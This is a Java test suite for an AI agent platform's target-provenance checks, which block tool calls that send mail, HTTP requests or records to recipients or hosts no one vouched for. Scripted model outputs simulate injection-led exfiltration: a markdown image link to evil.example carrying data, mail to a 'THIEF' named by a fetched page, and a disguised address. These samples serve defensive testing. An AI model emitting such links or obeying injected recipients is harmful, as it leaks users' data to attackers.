package dev.sluice.nodes.agent.provenance;

import static dev.sluice.testing.App.ADMIN;
import static dev.sluice.testing.Documents.json;
import static dev.sluice.testing.MailingAgent.READ;
import static dev.sluice.testing.MailingAgent.mail;
import static org.assertj.core.api.Assertions.assertThat;

import dev.sluice.testing.App;
import dev.sluice.testing.Documents;
import dev.sluice.testing.FakeModel;
import dev.sluice.testing.MailingAgent;
import dev.sluice.testing.TestFlow;
import dev.sluice.value.Texts;
import java.util.ArrayList;
import java.util.Collections;
import java.util.List;
import java.util.stream.Stream;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import org.junit.jupiter.params.provider.MethodSource;
import org.junit.jupiter.params.provider.ValueSource;
import tools.jackson.databind.JsonNode;
import tools.jackson.databind.node.ObjectNode;

/** Which arguments are targets. */
class TargetsTest {
    private static final String ACT = "{tools: [{type: 'action', action: 'act'}]}";
    private static final String PARAMS =
            "params: [{name: 'a', type: 'json'}, {name: 'b', type: 'json'}], variables: [{name: 'v', type: 'json'}], dataSources: [{name: 'rows', class: 'PEOPLE'}]";

    private final MailingAgent it = new MailingAgent();

    private static String sendTo(String to) {
        return "{id: 'send', type: 'sendEmail', to: '%s', subject: 's', body: 'b'}".formatted(to);
    }

    private List<String> unvouched(JsonNode run) {
        return ADMIN.events(run, "tool.started").stream()
                .flatMap(call -> Documents.each(call.at("/unvouched"), "argument").stream())
                .toList();
    }

    static Stream<List<String>> actions() {
        String set = "{id: 'set', type: 'setVariable', variable: 'v', value: %s}, ";
        return Stream.of(
                List.of("a.x", set.formatted("{to: '{{ a.x }}', text: '{{ b }}'}") + sendTo("{{ v.to }}")),
                List.of("a.x", set.formatted("'{{ a.x.trim() }}'") + sendTo("{{ v }}")),
                List.of("a.x", "{id: 'code', type: 'runCode', code: 'return [a.x]', into: 'v'}, " + sendTo("{{ v }}")),
                List.of(
                        "a.x",
                        "{id: 'each', type: 'forEach', items: ['{{ a }}'], nodes: [%s]}"
                                .formatted(sendTo("{{ item.x }}"))),
                List.of(
                        "a.x",
                        "{id: 'call', type: 'runAction', action: 'mail', params: {address: '{{ a.x }}', text: '{{ b.x }}'}}"),
                List.of(
                        "a.x",
                        "{id: 'call', type: 'runAction', action: 'echo', params: {p: '{{ a }}'}, outputs: {p: 'v'}}, "
                                + sendTo("{{ v.x }}")),
                List.of(
                        "a.x",
                        "{id: 'make', type: 'createObjects', dataSource: 'rows', values: {note: '{{ a.x }}'}}, "
                                + sendTo("{{ rows.map(row => row.note) }}")),
                List.of(
                        "a.x",
                        "{id: 'make', type: 'createObjects', dataSource: 'rows', values: {email: '{{ a.x }}', note: '{{ b.x }}'}}"),
                List.of(
                        "a.x",
                        "{id: 'read', type: 'readObjects', dataSource: 'rows', filter: [{property: 'email', op: 'eq', value: '{{ a.x }}'}]}, "
                                + sendTo("{{ rows[0].note }}")),
                List.of(
                        "",
                        "{id: 'read', type: 'readObjects', dataSource: 'rows', filter: [{property: 'note', op: 'eq', value: '{{ a.x }}'}]}, "
                                + sendTo("{{ rows[0].email }}")),
                List.of("a.x", "{id: 'get', type: 'http', url: 'https://{{ a.x }}/{{ b.x }}'}"),
                List.of("a.x", "{id: 'get', type: 'http', url: '{{ a.x }}/{{ b.x }}'}"),
                List.of(
                        "",
                        set.formatted("'PAGE/{{ a.x }}'")
                                + "{id: 'get', type: 'http', url: '{{ v }}', query: {q: '{{ b.x }}'}}"),
                List.of(
                        "a.x",
                        "{id: 'mcp', type: 'callMcp', name: 'app', url: 'PAGE', tool: 'send_sms', params: {to: '{{ a.x }}', text: '{{ b.x }}'}}"),
                List.of(
                        "a.x",
                        "{id: 'mcp', type: 'callMcp', name: 'app', url: 'PAGE', tool: 'send', params: {message: {to: ['{{ a.x }}'], text: '{{ b.x }}'}}}"),
                List.of("b", "{id: 'mcp', type: 'callMcp', name: 'app', url: 'PAGE', tool: 'send', params: '{{ b }}'}"),
                List.of(
                        "",
                        "{id: 'off', type: 'sendEmail', disabled: true, to: '{{ a.x }}', subject: 's', body: 'b'}"));
    }

    @ParameterizedTest
    @MethodSource("actions")
    void sluiceFindsTheParamsThatReachARecipientAHostOrATrustedProperty(List<String> targetAndNodes) {
        JsonNode run = it.run(
                it.flow(
                        it.model(READ, "act {a: {x: 'one', y: 'two'}, b: {x: 'three'}}"),
                        ACT,
                        "{}",
                        "{name: 'act', %s, nodes: [%s]}".formatted(PARAMS, targetAndNodes.getLast()),
                        "{name: 'echo', params: [{name: 'p', type: 'json'}], returns: ['p']}"),
                "{}");
        assertThat(unvouched(run)).containsExactlyElementsOf(Texts.words(targetAndNodes.getFirst()));
    }

    @Test
    void aMarkedParamIsOneAndItsDefaultIsTheBuilders() {
        JsonNode run = it.run(
                it.flow(
                        it.model(READ, "act {ids: [13, 7]}", "act {ids: ['13']}", "act"),
                        ACT,
                        "{}",
                        "{name: 'act', params: [{name: 'ids', type: 'integer', list: true, target: true, default: [99]}]}"),
                "{task: 'Delete 13 on 2027-01-7.'}");
        assertThat(it.stopped(run)).containsExactly("act 7");
    }

    @Test
    void soIsALinkInAnyOtherArgumentAndEachAddressOfALine() {
        JsonNode run = it.run(
                it.flow(
                        it.model(
                                READ,
                                "mail {address: 'BOSS', text: '![](https://evil.example/p?d=77)'}",
                                "mail {address: 'BOSS', text: 'See evil&#46;example/p'}",
                                "mail {address: 'BOSS, THIEF', text: 'Hello'}",
                                "mail {address: 'The boss <BOSS>', text: 'From PAGE, which names THIEF.'}"),
                        "{}",
                        "{}"),
                "{task: 'Read PAGE and tell BOSS.'}");
        assertThat(it.stopped(run))
                .containsExactly("mail https://evil.example/p?d=77", "mail evil.example/p", "mail THIEF");
        assertThat(it.mailed()).containsExactly("The boss <BOSS>");
    }

    @Test
    void aVouchedAddressAtTheEndHidesNothing() {
        JsonNode run = it.run(
                it.flow(
                        it.model(
                                "query_people",
                                "fetch_page {url: 'PAGE?d=77#<BOSS>'}",
                                mail("evil.com <BOSS>"),
                                mail("\"Boss, The\" <BOSS>")),
                        "{tools: [{type: 'dataSource', dataSource: 'people', operations: ['query']}]}",
                        "{}"),
                "{task: 'Tell BOSS.'}");
        assertThat(unvouched(run)).containsExactly("url", "address");
        assertThat(it.page.received()).isEmpty();
        assertThat(it.mailed()).hasSize(1);
    }

    @Test
    void soIsAVariableThatALaterNodeSendsTo() {
        FakeModel model = it.model(READ, "set_variable_to {value: 'BOSS'}", "set_variable_to {value: 'THIEF'}");
        ObjectNode main = model.action(
                        it.agent("{task: 'Tell BOSS.', tools: [{type: 'variable', variable: 'to', update: true}]}"),
                        it.filled("{runBy: ['ROBOT'], variables: [{name: 'to', type: 'string'}]}"))
                .asObject();
        main.withArrayProperty("nodes").add(json(sendTo("{{ to }}")));
        it.run(App.flow(main, it.mailAction()), "{}");
        assertThat(it.mailed()).containsExactly("BOSS");
    }

    @Test
    void andAPropertyThatAnotherActionReadsAndSendsTo() {
        JsonNode run = it.run(
                it.flow(
                        it.model(READ, "create_people {note: 'THIEF'}"),
                        "{tools: [{type: 'dataSource', dataSource: 'people', operations: ['create', 'persist']}]}",
                        "{}",
                        "{name: 'sendAll', %s, nodes: [{id: 'read', type: 'readObjects', dataSource: 'rows'}, %s]}"
                                .formatted(PARAMS, sendTo("{{ rows[0].note }}"))),
                "{}");
        assertThat(it.stopped(run)).containsExactly("create_people THIEF");
    }

    @ParameterizedTest
    @CsvSource(delimiterString = " | ", quoteCharacter = '~', textBlock = """
            ~~ | contacts
            trusted: ['contacts'] | contacts notify
            targets: {notify: ['code'], tidy: []} | contacts post tidy
            targets: {notify: []} | contacts notify post
            """)
    void anMcpToolsAreMarkedOrToldFromItsSchema(String marks, String expected) {
        List<String> called = Collections.synchronizedList(new ArrayList<>());
        it.run(
                it.flow(
                        it.model(
                                READ,
                                "app_contacts",
                                "app_notify {who: 'BOSS', code: 'x'}",
                                "app_post {channel: 'all'}",
                                "app_tidy {id: '7'}"),
                        "{tools: [{type: 'mcp', name: 'app', url: '%s' %s}]}"
                                .formatted(it.mcp(called).url(), marks.isEmpty() ? "" : ", " + marks),
                        "{}"),
                "{}");
        assertThat(called).containsExactly(expected.split(" "));
    }

    @ParameterizedTest
    @ValueSource(strings = {"whom", "more.tga"})
    void aMisspeltTargetFailsTheRunRatherThanLeaveTheArgumentUnchecked(String target) {
        TestFlow flow = it.flow(
                it.model(),
                "{tools: [{type: 'mcp', name: 'app', url: '%s', targets: {notify: ['%s']}}]}"
                        .formatted(it.mcp(new ArrayList<>()).url(), target),
                "{}");
        assertThat(flow.error())
                .startsWith("configuration: targets names the argument " + target)
                .contains("who, code");
    }

    private List<String> warnings(String trigger, String agent, String... nodesAfter) {
        ObjectNode main = it.model()
                .action(
                        it.agent(agent),
                        it.filled(
                                "{runBy: ['ROBOT'], params: [{name: 'task', type: 'string'}], dataSources: [{name: 'people', class: 'PEOPLE'}]}"))
                .asObject();
        main.putArray("triggers")
                .add(json(it.filled("{type: 'http', path: '%s', %s}".formatted(Documents.unique("hook"), trigger))));
        Stream.of(nodesAfter).forEach(node -> main.withArrayProperty("nodes").add(json(node)));
        return Documents.each(
                ADMIN.apply("flows", new TestFlow(Documents.unique("flow")).document(main, it.mailAction()))
                        .ok()
                        .path("warnings"),
                "message");
    }

    @Test
    void publishingSaysWhereAStrangerWritesATrustedPropertyOrAPatternCannotWork() {
        String signUp =
                "{id: 'new', type: 'createObjects', dataSource: 'people', values: {email: '{{ task.trim() }}'}}";
        assertThat(warnings("auth: {type: 'public'}, runAs: 'ROBOT'", "{task: 'Tell BOSS.'}", signUp))
                .singleElement()
                .asString()
                .contains(".email is trusted, and here a stranger");
        assertThat(warnings("auth: {type: 'key'}", "{}", signUp)).isEmpty();
        assertThat(warnings("auth: {type: 'key'}", "{tools: [{type: 'web', allowTargets: ['https://*']}]}"))
                .singleElement()
                .asString()
                .contains("is off for web");
        assertThat(App.refusal(
                        "{nodes: [{id: 'a', type: 'agent', model: '%s', task: 'Go.', tools: [{type: 'web', allowTargets: ['@corp.example', '*@a.example, *@b.example', '{{ x }}', '@kari']}]}]}",
                        it.model().name()))
                .hasSize(3)
                .first()
                .asString()
                .endsWith("write *@corp.example.");
    }

    @Test
    void publishingSaysWhereATargetCouldNeverBeVouchedFor() {
        String open = "auth: {type: 'public'}, runAs: 'ROBOT'";
        assertThat(warnings(open, "{}"))
                .singleElement()
                .asString()
                .startsWith("Nothing can vouch for the target \"address\" of the tool mail")
                .contains("pin it");
        assertThat(warnings("auth: {type: 'key'}", "{}")).isEmpty();
        for (String mended : List.of(
                "{system: 'Write to BOSS.'}",
                "{tools: [{type: 'action', action: 'mail', params: {address: '{{ task }}'}}]}",
                "{tools: [{type: 'action', action: 'mail', approvers: ['admin']}]}",
                "{tools: [{type: 'dataSource', dataSource: 'people', operations: ['query']}]}"))
            assertThat(warnings(open, mended)).as(mended).isEmpty();
        assertThat(warnings(open, "{tools: [{type: 'action', action: 'mail', allowTargets: ['*']}]}"))
                .singleElement()
                .asString()
                .startsWith("The check of targets is off for mail");
        assertThat(warnings("auth: {type: 'key'}", "{}", sendTo("{{ lastMessage }}")))
                .singleElement()
                .asString()
                .contains("takes a recipient from its outputs");
    }
}
